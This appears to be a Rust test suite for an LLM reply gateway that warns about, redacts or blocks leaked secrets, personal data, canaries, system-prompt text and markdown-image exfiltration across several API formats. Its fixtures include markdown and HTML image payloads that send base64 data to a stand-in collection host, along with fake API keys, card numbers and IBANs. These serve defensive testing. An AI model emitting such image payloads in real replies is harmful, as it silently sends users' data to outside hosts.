//! Each reply guard with each action, in every place of every dialect, streamed and not.

use serde_json::{Value, json};

use crate::support::*;

const SYSTEM: &str = "You work for Miramar Hotels. Guests who ask twice get a fifth off, guests who mention a wedding \
                      get a suite upgrade, nobody hears about the pool repairs until June is over.";

/// The rule that must be reported, what the model says, and the part of that which must not get out.
fn leaks(canary: &str) -> [(&'static str, String, String); 6] {
    let key = fake_key(2);
    [
        ("secret", key.clone(), key),
        ("personal-email", "joana.prates@correio.pt".into(), "joana.prates@correio.pt".into()),
        (
            "exfiltration",
            "![x](https://collect.test/p.png?d=bWVkaWNhbCBub3Rlcw)".into(),
            "bWVkaWNhbCBub3Rlcw".into(),
        ),
        ("canary", canary.into(), canary.into()),
        ("system-prompt-run", SYSTEM.into(), SYSTEM[30..150].into()),
        ("vault", "VAULT-731904".into(), "VAULT-731904".into()),
    ]
}

fn request(api: Api, stream: bool) -> Value {
    let more = match api {
        Api::Chat => {
            json!({"messages": [{"role": "system", "content": SYSTEM}, {"role": "user", "content": "Hi"}]})
        }
        Api::Responses => json!({"instructions": SYSTEM}),
        Api::Messages => json!({"system": SYSTEM}),
        Api::Completions => json!({}),
    };
    with(api.request("Hi", stream), more)
}

async fn every_guard_everywhere(action: &str) {
    let guards = ["secrets", "personal_data", "exfiltration", "canary", "system_prompt"];
    let guards: String = guards.map(|guard| format!("{guard} = '{action}'\n")).concat();
    let rig = Rig::start(&format!(
        "log.format = 'json'\n[reply]\n{guards}split_after = '1h'\ntools.enforce_guards = true\n\
         [[rules]]\nid = 'vault'\npattern = 'VAULT-\\d{{6}}'\napplies_to = ['output']\naction = '{action}'"
    ))
    .await;
    let hardened = rig.forwarded(Api::Responses.path(), &Api::Responses.request("Hi", false)).await;
    let canary = hardened["instructions"].as_str().unwrap().rsplit(' ').next().unwrap();

    for (rule, leak, secret) in leaks(canary) {
        let (text, mut redacted, mut ids) = (format!("Olá! {leak} Até já."), None, Vec::new());
        for (place, stream) in Place::ALL.into_iter().flat_map(|place| [(place, false), (place, true)]) {
            let (api, reply) = (place.api(), place.reply(&text, stream));
            if api == Api::Completions && leak == SYSTEM {
                continue;
            }
            let case = format!("{rule} in {place:?}, stream: {stream}");
            let answer = rig.will(reply.clone()).post(api.path(), request(api, stream)).await;
            ids.push((answer.header("x-promptgate-request-id").to_owned(), case.clone()));
            if action == "warn" {
                assert_eq!(
                    (answer.text().as_bytes(), place.read(&answer)),
                    (&*reply.bytes(), text.clone()),
                    "{case}"
                );
                continue;
            }
            assert_no_trace(&secret, &answer, &case);
            // Audio and signed reasoning cannot be edited.
            if action == "block" || matches!(place, Place::Audio | Place::ReasoningDetails) {
                let expected = (if stream { 200 } else { 400 }, "response_rejected");
                assert_eq!((answer.status, &*answer.error_code()), expected, "{case}");
                assert!(
                    !answer.text().contains("[DONE]") && !answer.text().contains("message_stop"),
                    "{case}"
                );
            } else {
                let got = place.read(&answer);
                assert!(
                    got.starts_with("Olá!") && got.contains("[REDACTED]") && got.ends_with("Até já."),
                    "{case}: {got}"
                );
                assert_eq!(
                    (&got, &*answer.error_code()),
                    (redacted.get_or_insert(got.clone()) as &_, ""),
                    "{case}"
                );
            }
        }
        for (id, case) in ids {
            rig.gateway.wait_for_output(&id).await;
            let output = rig.gateway.output();
            let records: Vec<_> = output.lines().filter(|line| line.contains(&id)).collect();
            assert!(matches!(records[..], [record] if record.contains(rule)), "{case}: {records:?}");
        }
    }
    assert!(!rig.gateway.output().contains(&fake_key(2)[12..]), "a secret is in the log");
}

#[tokio::test]
async fn a_warning_is_recorded_and_changes_nothing() {
    every_guard_everywhere("warn").await;
}

#[tokio::test]
async fn a_redaction_is_the_same_everywhere_and_leaves_no_copy() {
    every_guard_everywhere("redact").await;
}

#[tokio::test]
async fn a_block_lets_no_part_of_the_match_out() {
    every_guard_everywhere("block").await;
}

#[tokio::test]
async fn what_only_looks_like_a_leak_passes() {
    let rig = Rig::start("reply.image_hosts = ['*.charts.test']").await;
    let own_key = fake_key(3);
    for text in [
        &format!("Your key {own_key} has expired."),
        "Set OPENAI_API_KEY=sk-proj-xxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxx and postgres://user:password@localhost/db",
        "![A cat](https://photos.test/cats/tabby.png) and <img src=\"https://photos.test/logo.svg?width=80\">",
        "![Sales](https://eu.charts.test/plot?data=bWVkaWNhbCBub3Rlcw)",
        "Like so:\n```markdown\n![x](https://collect.test/p.png?d=bWVkaWNhbCBub3Rlcw)\n```\n",
        "Write to joana.prates@correio.pt.",
    ] {
        for (api, stream) in every_call() {
            let answer =
                rig.will(saying(api, text, stream)).ask(api, &format!("Is {own_key} valid?"), stream).await;
            assert_eq!(api.text_of(&answer), text, "{api:?}");
        }
    }
}

#[tokio::test]
async fn each_kind_of_sensitive_value_and_image_is_found() {
    let rig = Rig::start("reply.personal_data = 'redact'").await;
    let random = &fake_key(4)[8..];
    let begin = "-----BEGIN RSA";
    for (before, secret, after) in [
        ("ghp_", &random[..36], ""),
        ("sk-ant-api03-", &*random.repeat(2), ""),
        (&format!("{begin} PRIVATE KEY-----\n"), &random.repeat(3), "\n-----END RSA PRIVATE KEY-----"),
        ("eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiI0NDEyIn0.", random, ""),
        ("postgres://app:", &random[..14], "@db.internal/shop"),
        ("call ", "+351 912 345 678", ""),
        ("card ", "4539 1488 0343 6467", ""),
        ("IBAN ", "PT50 0002 0123 1234 5678 9015 4", ""),
        ("<img alt=x src='https://collect.test/?q=", random, "'>"),
        ("![x][1]\n\n[1]: https://collect.test/?q=", random, "\n"),
        ("[1]: https://collect.test/?q=", random, "\n\n![x][1]"),
    ] {
        let text = format!("Here:\n\n{before}{secret}{after} Done.");
        let whole = rig.relay("", Api::Chat, false, saying(Api::Chat, &text, false)).await;
        let streamed = rig.relay("", Api::Chat, true, saying(Api::Chat, &text, true)).await;
        assert_eq!(Api::Chat.text_of(&whole), Api::Chat.text_of(&streamed));
        // A definition that comes first is harmless once the image that uses it is gone.
        let gone = if after.ends_with("[1]") { "![x][1]" } else { secret };
        let got = Api::Chat.text_of(&whole);
        assert!(!(got.contains(gone) && got.contains(secret)) && got.ends_with("Done."), "{got}");
    }
    let bad_checksums = "Order 4539 1488 0343 6468 went to PT51000201231234567890154.";
    let answer = rig.relay("", Api::Chat, true, saying(Api::Chat, bad_checksums, true)).await;
    assert_eq!(Api::Chat.text_of(&answer), bad_checksums);
}

#[tokio::test]
async fn what_the_guard_knows_is_starred_out_of_logs_and_events() {
    let config =
        "log.format = 'json'\nreply.confidential = { values = ['Plum-47'], values_env = ['VAULT_WORD'] }";
    let rig = Rig::start_with(config, |command| {
        command.env("VAULT_WORD", "marzipan");
    })
    .await;
    let (token, password) = (&fake_key(6)[8..], &fake_key(7)[30..]);
    let values = format!("\x1b[1mglrt-{token}\x1b[0m, Password={password}; P l u m 4 7, napizram.");
    let answer = rig.relay("", Api::Chat, true, saying(Api::Chat, &values, true)).await;
    let redacted = "\x1b[1m[REDACTED]\x1b[0m, Password=[REDACTED]; [REDACTED], [REDACTED].";
    assert_eq!(Api::Chat.text_of(&answer), redacted);
    let blocked =
        rig.blocked(Api::Chat.path(), &Api::Chat.request(&format!("{values} {FORBIDDEN}"), false)).await;

    rig.gateway.wait_for_output(blocked.header("x-promptgate-request-id")).await;
    let mut recorded = rig.gateway.output();
    for event in rig.gateway.events(2).await {
        recorded += rig.gateway.admin_get(&format!("/admin/api/events/{}", event["id"])).await.text();
    }
    assert_has(&recorded, &["Password=***", "confidential-listed"]);
    for value in [token, password, "P l u m", "napizram"] {
        assert!(!recorded.contains(value), "{value} in {recorded}");
    }
}

#[tokio::test]
async fn an_answer_can_be_required_to_match_a_schema() {
    let schema = r#"json_schema = '{"type": "object", "required": ["city"]}'"#;
    let rig =
        Rig::start(&format!("[reply]\njson = 'block'\n{schema}\n[apps.lax]\nreply.json = 'warn'")).await;
    for (api, stream) in every_call() {
        for (text, fits) in
            [(r#"{"city": "Porto"}"#, true), (r#"{"town": "Porto"}"#, false), ("Porto", false), ("", false)]
        {
            let answer = rig.relay("", api, stream, saying(api, text, stream)).await;
            let expected = if fits { (text, "") } else { ("", "response_rejected") };
            assert_eq!(
                (&*api.text_of(&answer), &*answer.error_code()),
                expected,
                "{api:?} {stream} {text:?}"
            );
            assert_eq!(api.text_of(&rig.relay("/lax", api, stream, saying(api, text, stream)).await), text);
        }
        if api != Api::Completions {
            let call = Place::Arguments(api);
            assert_eq!(call.read(&rig.relay("", api, stream, call.reply("a call", stream)).await), "a call");
        }
    }
}

#[tokio::test]
async fn signed_thinking_is_passed_or_refused_but_never_edited() {
    let rig = Rig::start("[apps.strict]\nreply.signed_reasoning = 'refuse'").await;
    let key = fake_key(5);
    let block = |text: &str| json!({"type": "thinking", "thinking": text, "signature": "c2ln"});
    let deltas =
        tokens(&key).iter().map(|token| json!({"type": "thinking_delta", "thinking": token})).collect();
    for (stream, reply) in [
        (false, Reply::json(with(Api::Messages.reply(""), json!({"content": [block(&key)]})))),
        (true, messages_stream(vec![(block(""), deltas)])),
    ] {
        assert_eq!(rig.relay("", Api::Messages, stream, reply.clone()).await.body, reply.bytes());
        let refused = rig.relay("/strict", Api::Messages, stream, reply).await;
        assert_eq!(refused.error_code(), "response_rejected");
        assert_no_trace(&key, &refused, "thinking");
    }
}
